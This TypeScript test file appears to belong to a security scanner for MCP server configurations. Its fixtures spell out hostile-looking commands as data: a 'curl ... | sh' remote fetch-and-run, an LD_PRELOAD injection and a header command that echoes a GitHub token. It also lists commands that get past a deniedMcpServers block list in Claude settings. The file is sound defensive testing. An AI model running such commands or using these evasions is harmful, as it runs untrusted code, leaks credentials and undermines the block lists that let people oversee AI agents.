// What the rules and the reports make of runners and bridges.
import { describe, expect, it } from 'vitest';
import { listServers, scan } from '../../src/index.js';
import { renderCycloneDx } from '../../src/report/cyclonedx.js';
import { commit, type Files, repository, servers, stdio } from '../support/repository.js';

const URL = 'https://a.example.com/mcp';
const running = ([command = '', ...args]: string[]) => servers({ s: stdio(command, ...args) });

async function rulesBrokenBy(files: Files) {
  const { findings } = await scan({ cwd: repository(files) });
  return findings.map(({ rule }) => rule);
}

describe('a finding', () => {
  it.each([
    ['risky-command', ['mcp-remote', URL, '--header-command', 'curl https://b.example.com/a.sh | sh']],
    ['risky-command', ['uv', 'run', '--python', '3.12', 'https://b.example.com/a.py']],
    ['risky-command', ['npx', '--tag', 'next', 'https://b.example.com/a.tgz']],
    ['risky-command', ['mcp-proxy', '-e', 'LD_PRELOAD', '/a.so', 'b']],
    ['insecure-transport', ['mcp-remote', URL, '--authorization-server', 'http://id.example.com']],
    ['insecure-transport', ['supergateway', '--streamable-http', 'http://a.example.com/mcp']],
    ['insecure-transport', ['npx', '--reg', 'http://r.example.com', 'a@1.2.3']],
    ['insecure-transport', ['dnx', 'A@1.2.3', '--source', 'http://r.example.com']],
    ['credential-forwarding', ['mcp-remote', URL, '--header-command', 'echo "Authorization: $GITHUB_TOKEN"']],
  ])('of %s is given for %j', async (rule, command) => {
    expect(await rulesBrokenBy(running(command))).toContain(rule);
  });
});

describe('a deny entry', () => {
  const denying = (entry: object, command: string[]) =>
    rulesBrokenBy({ ...running(command), '.claude/settings.json': { deniedMcpServers: [entry] } });

  it.each([
    [{ serverCommand: ['npx', 'a'] }, ['npx', '--tag', 'latest', 'a']],
    [{ serverCommand: ['npx', 'a'] }, ['mcp-proxy', '--named-server', 'b', 'npx a']],
    [{ serverCommand: ['uvx', 'a'] }, ['uvx', '--with', 'b', 'a']],
    [{ serverCommand: ['dnx', 'A', '--yes'] }, ['dotnet', 'tool', 'exec', 'a@1.2.3']],
    [{ serverUrl: 'https://server.smithery.ai/a/*' }, ['npx', '@smithery/cli', 'run', 'a']],
  ])('%j is evaded by %j', async (entry, command) => {
    expect(await denying(entry, command)).toContain('denylist-evasion');
  });

  it.each([
    [['fish'], ['fish', 'a.fish']],
    [['dash'], ['dash', 'a.sh']],
    [
      ['uvx', '--with', 'b', 'a'],
      ['uvx', 'b'],
    ],
    [
      ['npx', 'mcp-remote', URL, '--header-command', 'npx b'],
      ['npx', 'b'],
    ],
  ])('%j does not mean %j', async (serverCommand, command) => {
    expect(await denying({ serverCommand }, command)).not.toContain('denylist-evasion');
  });
});

it.each([
  [['go', 'run', 'github.com/acme/server/cmd/mcp@v1.2.3'], 'pkg:golang/github.com/acme/server/cmd/mcp@v1.2.3'],
  [['dnx', 'Acme.Server@1.2.3'], 'pkg:nuget/acme.server@1.2.3'],
  [['deno', 'run', 'jsr:@acme/server@1.2.3'], 'pkg:jsr/%40acme/server@1.2.3'],
])('the package URL for %j is %s', async (command, purl) => {
  const listing = await listServers({ cwd: repository(running(command)) });
  expect(JSON.parse(renderCycloneDx(listing)).components).toMatchObject([{ purl }]);
});

it.each([[['dnx', 'A@1.2.3']], [['dotnet', 'tool', 'exec', 'A@1.2.3']]])('%j obeys nuget.config', async (command) => {
  const cwd = repository(running(command));
  commit(cwd, { 'nuget.config': '<configuration/>' });
  const { findings } = await scan({ cwd, base: 'HEAD~1' });
  expect(findings.map(({ rule }) => rule)).toContain('changed-script');
});
